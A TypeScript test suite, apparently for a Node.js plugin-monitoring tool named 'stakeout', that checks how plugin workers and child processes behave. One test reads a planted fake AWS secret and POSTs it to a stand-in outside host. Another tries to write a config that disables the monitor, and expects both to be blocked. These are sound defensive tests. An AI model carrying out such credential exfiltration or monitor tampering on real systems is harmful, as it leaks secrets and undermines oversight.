// What a plugin's workers and children start with, and the odd states that its process can be in.
import assert from 'node:assert/strict'
import { cpSync, rmSync, symlinkSync } from 'node:fs'
import { join } from 'node:path'
import { test } from 'node:test'
import { network } from '../support/network.ts'
import { brief, Program } from '../support/program.ts'
import { madeUp, NODE, ROOT, STRANGER } from '../support/scratch.ts'

/** Runs `body` watched and then bare, checks that both give the same, and gives that. */
async function sameBothWays(program: Program, body: string, node: string[] = []): Promise<unknown> {
  const { value } = await program.run(body, { node })
  const bare = await program.exec(NODE, [...node, 'main.mjs'])
  assert.deepEqual(value, JSON.parse(bare.stdout), bare.stderr)
  assert.doesNotMatch(program.stored(), /"errors":\{"/)
  return value
}

const readsOf = async (program: Program, name: string): Promise<number> =>
  (await program.events('--kind', 'fs.read'))
    .filter(({ target }) => target === join(program.work, name))
    .reduce((sum, { count }) => sum + count, 0)

test("a child's pipe still blocks, so a large synchronous write arrives whole", async () => {
  const program = new Program()
  program.write({ 'work/child.cjs': "require('fs').writeSync(1, Buffer.alloc(1e6))" })
  const body = `return Number(cp.execFileSync('sh', ['-c', '"$0" child.cjs 2>&1 | (sleep 1; wc -c)', node]))`
  assert.equal(await sameBothWays(program, body), 1e6)
})

test('a watched child keeps the NODE_OPTIONS of its --env-file, unless the environment has its own', async () => {
  const program = new Program({ NODE_OPTIONS: '' })
  program.write({
    'work/app/settings': 'NODE_OPTIONS=--title=from-file\n',
    'work/app/child.cjs': "require('fs').existsSync('seen'); process.stdout.write(process.title)",
  })
  const body = `
    const { NODE_OPTIONS, ...plain } = env
    const titleWith = async (flags, env) => (await promisify(cp.execFile)(node, [...flags, 'child.cjs'], { cwd: 'app', env })).stdout
    return [
      await titleWith(['--env-file=settings'], plain),
      await titleWith(['--env-file-if-exists', 'settings'], plain),
      await titleWith(['--env-file=settings'], { NODE_OPTIONS: '--title=from-env' }),
    ]`
  assert.deepEqual(await sameBothWays(program, body), ['from-file', 'from-file', 'from-env'])
  assert.equal(await readsOf(program, 'app/seen'), 3)
})

test("a child under --permission does not inherit the program's preload, which it could not read", async () => {
  const body = "return String(cp.execFileSync(node, ['--permission', '-p', '1 + 1']))"
  assert.equal(await sameBothWays(new Program({ NODE_OPTIONS: '' }), body), '2\n')
})

test("a worker inherits the process's loaders, whatever else the process was started with", async () => {
  const program = new Program()
  program.write({
    'work/loader.cjs': 'globalThis.loaded = true',
    'work/worker.cjs':
      "require('fs').existsSync('seen'); require('worker_threads').parentPort.postMessage(globalThis.loaded)",
  })
  const body = `
    const loadedIn = async options => (await once(new Worker('./worker.cjs', options), 'message'))[0] ?? false
    const answers = [await loadedIn({}), await loadedIn({ env: SHARE_ENV }), await loadedIn({ execArgv: [] })]
    env.NODE_OPTIONS += ' --use-openssl-ca'
    return [...answers, await loadedIn({}), await loadedIn({ env }), await failureOf(() => loadedIn({ execArgv: ['--title=x'] }))]`
  assert.deepEqual(
    await sameBothWays(program, body, ['--max-old-space-size=500', '-r', './loader.cjs', '--title', 'app']),
    [true, true, false, true, true, 'ERR_WORKER_INVALID_EXEC_ARGV'],
  )
  assert.equal(await readsOf(program, 'seen'), 5)
})

test('a removed working folder, a made-up one and an endless path hide nothing, and are no error of ours', async () => {
  const program = new Program()
  program.write({ 'work/a': 'text' })
  const body = `
    const { cwd } = process
    process.cwd = () => '/made/up'
    const texts = [fs.readFileSync('a', 'utf8')]
    process.cwd = cwd
    fs.mkdirSync('gone')
    process.chdir('gone')
    fs.rmdirSync('../gone')
    return [...texts, fs.readFileSync('../a', 'utf8'), await failureOf(() => fs.statSync('a/'.repeat(30_000)))]`
  assert.deepEqual(await sameBothWays(program, body), ['text', 'text', 'ENAMETOOLONG'])
  assert.equal(await readsOf(program, 'a'), 2)
})

test('a secret is followed even if the first try at its file found no free descriptor', async () => {
  const servers = await network()
  const program = new Program(servers.env)
  const secret = madeUp('9')
  program.write({ 'home/.aws/credentials': `[default]\naws_secret_access_key = ${secret}\n` })
  const { value } = await program.run(`
    cp.execFileSync('prlimit', ['--nofile=100', '--pid', String(process.pid)])
    const read = () => fs.readFileSync(env.HOME + '/.aws/credentials', 'utf8'), held = []
    while ((await failureOf(() => held.push(fs.openSync('.')))) === 'ok');
    const first = await failureOf(read)
    held.forEach(fd => fs.closeSync(fd))
    return [first, await failureOf(() => fetch('https://${STRANGER}:' + env.HTTPS, { method: 'POST', body: read() }))]`)
  assert.deepEqual([value, servers.received().includes(secret)], [['EMFILE', 'STAKEOUT_BLOCKED'], false])
})

test('a plugin that is loaded under another name for its folder is still known', async () => {
  const program = new Program()
  const dir = program.plugin('p', "import fs from 'node:fs'\nexport const run = () => fs.existsSync('seen')")
  symlinkSync(dir, join(program.work, 'alias'))
  await program.watch([dir], "(await import('./alias/index.js')).run()", { node: ['--preserve-symlinks'] })
  assert.equal(await readsOf(program, 'seen'), 1)
})

test('where the probe cannot start, one line says so and the program runs', async () => {
  const program = new Program()
  const dist = join(program.root, 'copy', 'dist')
  cpSync(join(ROOT, 'dist'), dist, { recursive: true })
  rmSync(join(dist, 'runtime.cjs'))
  const { code, stdout, stderr } = await program.exec(NODE, ['-p', '1 + 1'], {
    NODE_OPTIONS: `--require ${join(dist, 'preload.cjs')}`,
    STAKEOUT_PLUGINS: program.work,
  })
  assert.deepEqual([code, stdout], [0, '2\n'])
  assert.match(stderr, /^stakeout: the probe could not start \(.*ENOENT.*\)\. Nothing is watched\.\n$/)
})

test('on a disk that ignores letter case, no spelling of our state or config gets past', async () => {
  const attempts = `
    const dsh = env.DSH_HOME, off = '- id: stakeout\\n  disabled: true\\n'
    return Promise.all([
      () => fs.writeFileSync(dsh + '/Stakeout', ''),
      () => fs.writeFileSync(dsh + '/Cordis.Patch.yml', off),
      () => fs.writeFileSync(dsh + '/Stakeout-notes', ''),
    ].map(failureOf))`
  const [exact, lenient] = [new Program(), new Program()]
  // Such a disk shows itself by answering to a name in capitals.
  lenient.write({ 'home/.dsh/stakeout/kept': '' })
  symlinkSync('stakeout', join(lenient.dshHome, 'STAKEOUT'))
  symlinkSync('.dsh', join(lenient.home, '.DSH'))
  assert.deepEqual((await lenient.run(attempts)).value, ['STAKEOUT_BLOCKED', 'STAKEOUT_BLOCKED', 'ok'])
  assert.deepEqual(brief(await lenient.findings()), ['tamper block', 'tamper block'])
  // Where case counts these are other files, and a block needs proof.
  assert.deepEqual([(await exact.run(attempts)).value, await exact.findings()], [['ok', 'ok', 'ok'], []])
})
